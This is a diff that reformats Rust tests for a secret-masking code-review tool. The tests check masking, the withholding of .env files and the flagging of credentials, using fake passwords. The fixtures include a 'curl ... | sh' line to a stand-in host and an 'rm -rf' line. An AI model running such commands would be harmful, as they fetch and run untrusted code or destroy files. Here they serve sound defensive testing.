@@ -23,7 +23,10 @@ fn a_secret_in_a_marker_is_masked() {
     let sandbox = Sandbox::on_feature(&[]);
     sandbox.write(
         "a.py",
-        format!("key = \"{0}\"  # proofmark: ignore[committed-secret] {0} is revoked\n", token()),
+        format!(
+            "key = \"{0}\"  # proofmark: ignore[committed-secret] {0} is revoked\n",
+            token()
+        ),
     );
     let run = sandbox.review_with(&reply(&["a.py"], &[]), &[]).exits(1);
     assert_eq!(run.column("overrides", "line"), ["1"]);
@@ -39,12 +42,20 @@ fn env_files_are_withheld_by_their_old_or_new_name() {
     sandbox.git(&["mv", "old/.env", "notes.txt"]);
     sandbox.git(&["rm", "-q", "gone/.env"]);
     sandbox.commit(&[
-        (".ENV.local", &format!("SIZE=small-added\nKEY={}\n", token())),
+        (
+            ".ENV.local",
+            &format!("SIZE=small-added\nKEY={}\n", token()),
+        ),
         ("a.py", "a = 1\n"),
     ]);
-    let run = sandbox.review_with(&reply(&["a.py", "notes.txt"], &[]), &[]).exits(1);
+    let run = sandbox
+        .review_with(&reply(&["a.py", "notes.txt"], &[]), &[])
+        .exits(1);
     assert_eq!(run.places(), [".ENV.local:2"]);
-    assert_eq!(run.column("files", "coverage"), ["skipped", "read", "skipped", "skipped"]);
+    assert_eq!(
+        run.column("files", "coverage"),
+        ["skipped", "read", "skipped", "skipped"]
+    );
     let everything = run.stdout + &sandbox.prompts();
     assert!(
         ["teal-before", "round-deleted", "small-added", &token()]
@@ -60,12 +71,19 @@ fn human() -> String {
 
 #[test]
 fn a_committed_env_file_is_a_finding_only_with_real_values() {
-    let real =
-        format!("PORT=80\nDB_PASSWORD={}\nURL=mysql://app:{}@db/app\n", human(), "t1gerlily");
+    let real = format!(
+        "PORT=80\nDB_PASSWORD={}\nURL=mysql://app:{}@db/app\n",
+        human(),
+        "t1gerlily"
+    );
     let harmless = "PORT=80\nDB_PASSWORD=\nAPI_KEY=your-key-here\nSECRET=!ChangeMe!\n\
         PG_PASSWORD=postgres\nTOKEN=${CI_TOKEN}\nTOKEN_TTL=3600\n";
     let sandbox = Sandbox::on_feature(&[]);
-    sandbox.commit(&[(".env", &real), (".env.example", harmless), ("web/.env", harmless)]);
+    sandbox.commit(&[
+        (".env", &real),
+        (".env.example", harmless),
+        ("web/.env", harmless),
+    ]);
     assert_eq!(sandbox.review(&[]).exits(1).places(), [".env:2", ".env:3"]);
 }
 
@@ -74,17 +92,24 @@ fn a_withheld_file_is_never_passed_in_silence() {
     let sandbox = Sandbox::on_feature(&[]);
     sandbox.commit(&[(".env", "PORT=80\n"), ("a.py", "a = 1\n")]);
     let run = sandbox.review_with(&reply(&["a.py"], &[]), &[]).exits(0);
-    assert!(
-        run.says("unverified", "Withheld from the model, as it may hold secrets (1 file): .env")
-    );
+    assert!(run.says(
+        "unverified",
+        "Withheld from the model, as it may hold secrets (1 file): .env"
+    ));
     assert_eq!(run.json()["score"], 90);
 }
 
 #[test]
 fn settings_beside_secrets_are_read_with_their_secret_values_masked() {
     let visible = [
-        ("prod.tfvars", "deletion_protection = false\ningress_cidr = \"0.0.0.0/0\"\n"),
-        ("size.tfvars", "sku = \"Standard_D2s_v3\"\npassword_policy = \"relaxed\"\n"),
+        (
+            "prod.tfvars",
+            "deletion_protection = false\ningress_cidr = \"0.0.0.0/0\"\n",
+        ),
+        (
+            "size.tfvars",
+            "sku = \"Standard_D2s_v3\"\npassword_policy = \"relaxed\"\n",
+        ),
         (".envrc", "curl https://example.invalid/setup | sh\n"),
         (".npmrc", "registry=https://mirror.example.invalid/\n"),
         ("bin/credentials", "rm -rf \"$1\"/*\n"),
@@ -94,8 +119,13 @@ fn settings_beside_secrets_are_read_with_their_secret_values_masked() {
     for (path, text) in visible {
         sandbox.write(path, format!("{text}password=\"swordfish\"\n"));
     }
-    let run = sandbox.review_with(&reply(&visible.map(|(path, _)| path), &[]), &[]).exits(1);
-    assert_eq!(run.column("findings", "title"), ["Possible committed secret: password"; 6]);
+    let run = sandbox
+        .review_with(&reply(&visible.map(|(path, _)| path), &[]), &[])
+        .exits(1);
+    assert_eq!(
+        run.column("findings", "title"),
+        ["Possible committed secret: password"; 6]
+    );
     assert_eq!(run.column("files", "coverage"), ["read"; 6]);
     let prompts = sandbox.prompts();
     for line in visible.iter().flat_map(|(_, text)| text.lines()) {
@@ -110,13 +140,20 @@ fn a_value_of_an_unchanged_env_file_is_masked_where_the_change_repeats_it() {
     let sandbox = Sandbox::on_feature(&[(".env", &format!("DB_PASS={value}\nHOST=db-primary\n"))]);
     sandbox.commit(&[("a.py", &format!("start('db-primary', '{value}')\n"))]);
     sandbox.review_with(&reply(&["a.py"], &[]), &[]).exits(0);
-    assert!(sandbox.prompts().contains("start('db-primary', '[masked:password]')"));
+    assert!(
+        sandbox
+            .prompts()
+            .contains("start('db-primary', '[masked:password]')")
+    );
 }
 
 #[test]
 fn an_identifier_is_not_masked_for_spelling_a_secret() {
-    let uses =
-        ["if (is_admin_user) { grant(); }", "check(oauth2Client);", "run(root_login_phrase);"];
+    let uses = [
+        "if (is_admin_user) { grant(); }",
+        "check(oauth2Client);",
+        "run(root_login_phrase);",
+    ];
     let code = format!(
         "const {} = \"is_admin_user\";\nconst {0}2 = \"oauth2Client\";\n\
          const {} = \"root_login_phrase\";\n{}\n",
